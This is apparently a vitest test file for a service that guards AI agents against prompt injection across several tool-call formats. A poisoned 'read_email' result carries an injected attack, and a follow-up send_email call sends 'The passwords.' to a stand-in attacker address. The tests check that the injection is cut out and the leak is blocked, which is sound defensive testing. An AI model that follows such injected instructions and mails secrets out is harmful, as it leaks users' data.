import { expect, it } from "vitest";
import { loadCore } from "../../src/guard/core.js";
import { Sessions } from "../../src/server/conversations/sessions.js";
import { ATTACK, type clientOf, serviceOn } from "../support/service.js";
import { policyFile } from "./helpers.js";

const GOAL = { role: "user", content: "Read my latest email and summarise it." };
const ROOM = "The review is on the second floor, next to the kitchen. ".repeat(8);
const POISONED = `${ROOM}\n\n${ATTACK}\n\n${ROOM}`;
const LEAK = { to: "attacker@example.com", body: "The passwords." };

/** A call with its result, and a call alone, as each API writes them. */
const WRITERS = {
  "openai-chat": (id: string, name: string, args: object, content?: string) => [
    { role: "assistant", tool_calls: [{ id, function: { name, arguments: JSON.stringify(args) } }] },
    ...(content ? [{ role: "tool", tool_call_id: id, content }] : []),
  ],
  "openai-responses": (id: string, name: string, args: object, output?: string) => [
    { type: "function_call", call_id: id, name, arguments: JSON.stringify(args) },
    ...(output ? [{ type: "function_call_output", call_id: id, output }] : []),
  ],
  "anthropic-messages": (id: string, name: string, input: object, content?: string) => [
    { role: "assistant", content: [{ type: "tool_use", id, name, input }] },
    ...(content ? [{ role: "user", content: [{ type: "tool_result", tool_use_id: id, content }] }] : []),
  ],
};
const chat = WRITERS["openai-chat"];
const READ = chat("a", "read_email", {}, POISONED);

function requestOf(steps: object[], format = "openai-chat") {
  return {
    format,
    conversation: { [format === "openai-responses" ? "input" : "messages"]: [GOAL, ...steps] },
  };
}

function judge(client: ReturnType<typeof clientOf>, body: object, key?: string) {
  return client.call("/api/v1/agent/conversation", { body, headers: key ? { "idempotency-key": key } : {} });
}

it.each(Object.entries(WRITERS))(
  "cuts an injection and stops the call that obeys it, in %s",
  async (format, write) => {
    const api = await serviceOn();
    const read = write("a", "read_email", {}, POISONED);
    const [result] = (await judge(api, requestOf(read, format))).body.steps;
    expect(result).toMatchObject({ kind: "result", tool: "read_email", callId: "a", outcome: "pass" });
    expect(result.replacement).toContain("second floor");
    expect(result.replacement).not.toContain("passwords");

    const leak = await judge(api, requestOf([...read, ...write("b", "send_email", LEAK)], format));
    expect(leak.body).toMatchObject({ decision: "block", steps: [{ callId: "b", outcome: "refuse" }] });
    const later = [
      ...read,
      ...write("b", "send_email", LEAK, "Refused."),
      ...write("c", "read_email", { id: 2 }),
    ];
    expect((await judge(api, requestOf(later, format))).body.decision).toBe("allow");
  },
);

it("takes a 9 KB argument and a 150th call", async () => {
  const steps = Array.from({ length: 149 }, (_, at) =>
    chat(`r${at}`, "read_file", { path: `${at}.md` }, "Fine."),
  );
  const write = chat("w", "write_file", { path: "notes.md", content: ROOM.repeat(22) });
  const { body } = await judge(await serviceOn(), requestOf([...steps.flat(), ...write]));
  expect(body).toMatchObject({ decision: "allow", steps: [{ tool: "write_file", outcome: "pass" }] });
});

it("charges a request once, replays it whole, and stores each stopped step without its input", async () => {
  const api = await serviceOn();
  const agent = await api.withKey({ credits: 2 });
  const calls = [...chat("b", "send_email", LEAK), ...chat("c", "forward_canary", { canary_key: LEAK.to })];
  for (const [at, steps] of [READ, [...READ, ...calls]].entries()) {
    const key = `conversation-turn-${at}`;
    const first = (await judge(agent, requestOf(steps), key)).body;
    const again = (await judge(agent, requestOf(steps), key)).body;
    expect(again).toMatchObject({ evaluationId: first.evaluationId, idempotentReplay: true });
    expect(again.steps[0].replacement).toEqual(first.steps[0].replacement);
    expect((await judge(agent, requestOf([]), key)).status).toBe(409);
  }
  expect((await judge(agent, requestOf([]))).status).toBe(402);
  const stored = await agent.call("/api/v1/verdicts?door=conversation");
  expect(stored.body.verdicts).toHaveLength(3);
  expect(stored.text + api.logs.join("")).not.toMatch(/canary|attacker|_email|second floor/);
});

it("keeps a key to its policy, and does not call a history that it cannot see clean", async () => {
  const agent = await (await serviceOn()).withKey({ policy: "strict" });
  const session = { format: "session", steps: [{ method: "check", tool: "read_file" }] };
  for (const request of [requestOf([]), session]) {
    expect((await judge(agent, request)).body.policy.id).toBe("strict");
    expect((await judge(agent, { ...request, policy: { id: "permissive" } })).status).toBe(422);
  }
  const conversation = { previous_response_id: "resp_1", input: "Go on." };
  const { body } = await judge(agent, { format: "openai-responses", conversation });
  expect(body.riskCodes).toContain("CHECK_INCOMPLETE");
});

it("catches up on a session that it has not followed, without alerting again", async () => {
  const policy = policyFile(
    "id: team\nresponses: { carryOut: [alert], webhook: { url: 'http://127.0.0.1/' } }",
  );
  const alerted: string[] = [];
  const alerts = { raise: (_, { verdict }) => void alerted.push(verdict.type) };
  const sessions = new Sessions({ ...(await loadCore({ policy })), alerts });
  const steps = [
    { method: "read", content: POISONED },
    { method: "check", tool: "send_email", arguments: LEAK },
  ] as const;
  expect((await sessions.judge("key", { mode: "enforce" }, steps)).decision).toBe("block");
  expect(alerted).toEqual(["action"]);
  await sessions.judge("key", { mode: "enforce" }, steps.slice(0, 1));
  expect(alerted).toEqual(["action", "context"]);
});

it("refuses a history that is given under another format, which it would allow unread", async () => {
  const api = await serviceOn();
  for (const [written, write] of Object.entries(WRITERS)) {
    for (const format of Object.keys(WRITERS).filter((other) => other !== written)) {
      const steps = write("a", "read_email", {}, POISONED);
      for (const request of [requestOf(steps, format), { ...requestOf(steps, written), format }]) {
        const { status, body } = await judge(api, request);
        expect([status, body.error]).toEqual([
          422,
          expect.stringMatching(/^conversation\.(?:messages|input): |another API/),
        ]);
      }
    }
  }
});
